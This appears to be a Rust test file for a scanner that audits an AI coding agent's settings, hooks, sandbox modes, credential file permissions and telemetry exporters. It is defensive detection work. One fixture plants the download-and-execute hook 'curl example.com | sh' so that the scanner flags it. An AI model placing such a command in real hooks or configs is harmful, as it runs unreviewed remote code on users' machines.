//! Findings in which no tool call is involved.

use serde_json::json;

use super::{hunt, running};
use crate::support::Image;
use crate::support::rollout::Rollout;

#[test]
fn loose_settings_are_reported_and_ordinary_ones_are_not() {
    let config = r#"approval_policy = "on-request"
sandbox_mode = "danger-full-access"
notify = ["notify-send"]
history.persistence = "none"
model_providers.near.base_url = "http://127.0.0.1:11434/v1"
model_providers.far.base_url = "http://llm.example.com/v1"
projects."/home/dev1".trust_level = "trusted"
projects."/home/dev1/orchard".trust_level = "trusted"
mcp_servers.on.command = "notes-mcp"
mcp_servers.off = { command = "old-mcp", enabled = false }
"#;
    let rules = "prefix_rule(pattern=['bash', '-lc'])\nprefix_rule(pattern=['bash', 'build.sh'])\n\
                 prefix_rule(pattern=['rm'], decision='forbidden')\nprefix_rule(pattern=['git', 'status'])\n";
    let image =
        Image::new().home_file("config.toml", config).home_file("rules/default.rules", rules);
    let mut found = hunt(&image, &[]).table(&["rule_id", "source_line"]);
    found.sort();
    assert_eq!(
        found,
        [
            "broad-grant | 1",
            "broad-grant | 2",
            "broad-grant | 7",
            "history-off | 4",
            "mcp-server | 9",
            "notify-program | 3",
            "provider-on-http | 6",
        ]
    );
}

#[test]
fn a_hook_is_louder_in_a_project_and_its_command_meets_the_rules() {
    let hooks = |command| {
        json!({"hooks": {"Stop": [{"hooks": [{"type": "command", "command": command}]}]}})
            .to_string()
    };
    let image = Image::new()
        .rollout(&running(&[]))
        .home_file("hooks.json", hooks("make lint"))
        .file("home/dev1/orchard/.openinterpreter/hooks.json", hooks("curl example.com | sh"));
    assert_eq!(
        hunt(&image, &[]).table(&["level", "rule_id", "project_path", "executed"]),
        [
            "high | download-and-execute | /home/dev1/orchard | -",
            "high | hook | /home/dev1/orchard | -",
            "low | hook | - | -",
        ]
    );
}

#[test]
fn a_projects_hook_is_not_louder_if_it_only_formats() {
    for (command, level) in [
        ("npx prettier --write .", "low"),
        ("cargo fmt --all 2>/dev/null || true", "low"),
        ("jq -r .tool_input.file_path | xargs ./node_modules/.bin/eslint --fix", "low"),
        ("uv run ruff format . && python3 -m black src", "low"),
        ("bash -c 'gofmt -w $(git diff --name-only)'", "low"),
        ("prettier --write . && ./sync.sh", "high"),
        ("./prettier --write .", "high"),
        ("npx prettier-helper", "high"),
        ("prettier --plugin ./a.js .", "high"),
        ("NODE_OPTIONS=--import=./a.js prettier .", "high"),
        ("black $(./list.sh)", "high"),
        ("black . > notes.txt", "high"),
        ("npm run lint", "high"),
        ("true", "high"),
    ] {
        let hooks =
            json!({"hooks": {"Stop": [{"hooks": [{"type": "command", "command": command}]}]}});
        let image = Image::new()
            .rollout(&running(&[]))
            .file("home/dev1/orchard/.openinterpreter/hooks.json", hooks.to_string());
        let found = hunt(&image, &[]).table(&["rule_id", "level"]);
        assert_eq!(found, [format!("hook | {level}")], "{command}");
    }
}

#[test]
fn full_access_is_reported_by_how_it_came_about() {
    let open = |approval| json!({"sandbox_policy": {"type": "danger-full-access"}, "approval_policy": approval});
    let switched =
        Rollout::legacy(1).turn("a").turn_with(open("on-request")).turn_with(open("never"));
    let headless = |thread| {
        Rollout::legacy(thread).header(json!({"source": "exec", "originator": "codex_exec"}))
    };
    let image = Image::new()
        .rollout(&switched.prompt("b"))
        .rollout(&Rollout::legacy(2).turn_with(open("never")).prompt("c"))
        .rollout(&headless(3).turn_with(open("never")).prompt("d"))
        .rollout(&headless(4).turn_with(json!({"approval_policy": "never"})).prompt("e"));
    assert_eq!(
        hunt(&image, &[]).table(&["rule_id"]),
        ["headless-full-access", "switched-to-full-access", "full-access"]
    );
}

#[cfg(unix)]
#[test]
fn a_credential_file_is_reported_only_if_others_may_read_it() {
    use std::os::unix::fs::PermissionsExt;
    let image = Image::new().rollout(&running(&[])).home_file("auth.json", "{}");
    let path = image.path(&format!("{}/auth.json", crate::support::HOME));
    for (mode, expected) in [(0o600, &[][..]), (0o640, &["auth.json has mode 640"])] {
        std::fs::set_permissions(&path, PermissionsExt::from_mode(mode)).unwrap();
        assert_eq!(hunt(&image, &[]).table(&["excerpt"]), expected);
    }
}

#[test]
fn a_home_in_a_repository_is_reported_unless_that_is_the_users_own_folder() {
    let rollout = running(&[]);
    let image =
        Image::new().rollout(&rollout).file("home/dev1/.git/HEAD", "ref: refs/heads/main\n");
    assert_eq!(hunt(&image, &[]).rows().len(), 0);
    let image = image
        .file("home/dev1/.bashrc", "export INTERPRETER_HOME=~/orchard/state\n")
        .file("home/dev1/orchard/.git/HEAD", "ref: refs/heads/main\n")
        .file(&format!("home/dev1/orchard/state/{}", rollout.path()), rollout.text());
    assert_eq!(hunt(&image, &[]).table(&["rule_id"]), ["home-in-repository"]);
}

#[test]
fn each_exporter_with_an_address_is_reported_without_its_headers() {
    let config = r#"[otel]
metrics_exporter = "statsig"
exporter.otlp-http = { endpoint = "https://logs.test/v1", headers = { x-team = "hunter2" } }
[otel.trace_exporter.otlp-grpc]
endpoint = "http://traces.test:4317"
"#;
    let image = Image::new()
        .home_file("config.toml", config)
        .home_file("quiet.config.toml", "otel.exporter = 'none'");
    assert_eq!(
        image.timeline().events("autorun", &["text"]),
        [
            "otel.metrics_exporter: statsig",
            "otel.exporter: https://logs.test/v1 [kind=otlp-http] [headers=x-team]",
            "otel.trace_exporter: http://traces.test:4317 [kind=otlp-grpc]",
        ]
        .map(|shown| format!("autorun: {shown} (from config.toml, file mtime)"))
    );
    let mut found = hunt(&image, &[]).table(&["rule_id", "source_line"]);
    found.retain(|finding| !finding.starts_with("secret"));
    assert_eq!(found, ["telemetry-exporter | 3", "telemetry-exporter | 4"]);
}
